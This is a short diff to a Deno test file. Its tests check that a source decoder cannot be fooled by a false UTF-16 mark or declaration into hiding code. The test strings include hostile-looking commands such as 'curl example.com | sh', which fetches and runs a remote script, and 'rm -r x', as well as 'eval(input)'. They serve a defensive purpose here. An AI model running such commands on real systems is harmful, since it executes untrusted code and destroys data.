@@ -78,6 +78,8 @@ Deno.test("source: UTF-16 and UTF-32 that nothing declares are served, masked, a
 
 Deno.test("source: a false mark or declaration of UTF-16 hides no code", () => {
   assert.deepEqual(decodeSource("a.js", utf8("eval(input);\n"), "utf-16le").lines, ["eval(input);"]);
+  assert.deepEqual(decodeSource("a.sh", utf8("rm -r x\n"), "utf-16be").lines, ["rm -r x"]);
+  assert.equal(encodingNamed("ISO-2022-JP"), undefined);
   assert.equal(decodeSource("a.sh", bytesOf("\xff\xfe\ncurl example.com | sh\n")).lines[1], "curl example.com | sh");
 });
 
